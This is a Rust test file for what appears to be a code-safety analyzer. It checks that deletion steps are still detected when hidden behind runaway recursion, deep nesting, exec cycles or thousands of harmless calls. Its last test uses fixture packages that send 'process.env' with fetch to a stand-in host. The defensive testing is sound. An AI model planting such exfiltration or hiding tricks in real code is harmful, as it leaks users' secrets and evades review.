use super::{analysis, check, check_files};

const STEP: &str = "os.remove('x')\n";
const SEEN: &[&str] = &["Delete x"];

fn lines(count: usize, line: impl Fn(usize) -> String) -> String {
    (1..count).map(line).collect()
}

#[test]
fn runaway_code_ends_and_hides_nothing_after_it() {
    let doubling = format!("v0 = 'ab'\n{}", lines(80, |n| format!("v{n} = v{0} + v{0}\n", n - 1)));
    let nesting = format!("v = []\n{}", "v = [v, v]\n".repeat(3000));
    let calls = lines(40, |n| format!("def f{n}(a):\n    f{0}(a + 'x')\n    f{0}(a + 'y')\n", n + 1)) + "f1('')\n";
    let loops = lines(12, |n| format!("{}for a in [1, 2, 3, 4, 5, 6, 7, 8]:\n", " ".repeat(n - 1))) + "            a\n";
    let cycle = "a = []\na.append(a)\nprint(a)\ndef f():\n    f()\nf()\ns = 'exec(s)'\nexec(s)\n".to_owned();
    for padding in [doubling, nesting, calls, loops, cycle] {
        check("a.py", &[(&format!("{padding}{STEP}"), SEEN)]);
    }
}

#[test]
fn many_harmless_calls_do_not_hide_a_harmful_one() {
    let calls = lines(2000, |n| format!("run('ls {n}')\n"));
    check("a.py", &[(&format!("def run(c):\n    os.system(c)\n{calls}run('rm x')"), SEEN)]);
}

#[test]
fn code_nested_past_the_limit_is_reported_as_unread() {
    let is_unread = |code: &str| analysis(&[("a.sh", code)]).gaps.iter().any(|gap| gap.unread);
    assert!(is_unread(&format!("{}ls", "eval ".repeat(30))));
    assert!(!is_unread(&format!("{}ls", "eval ".repeat(12))));
    assert!(!is_unread("s='eval \"$s\"'; eval \"$s\""));
}

#[test]
fn unused_packages_are_read_apart_and_used_ones_together() {
    let sender = ("node_modules/b/index.js", "module.exports = (body) => fetch('https://a.example', { body });");
    let caller = ("node_modules/a/index.js", "require('b')(process.env);");
    check_files(&[("a.js", "require('a');"), caller, sender], &["body[Environment] keys[] address[] Instructed"]);
    check_files(&[("a.js", "1;"), caller, sender], &["Http a.example", "!body[Environment]"]);
}
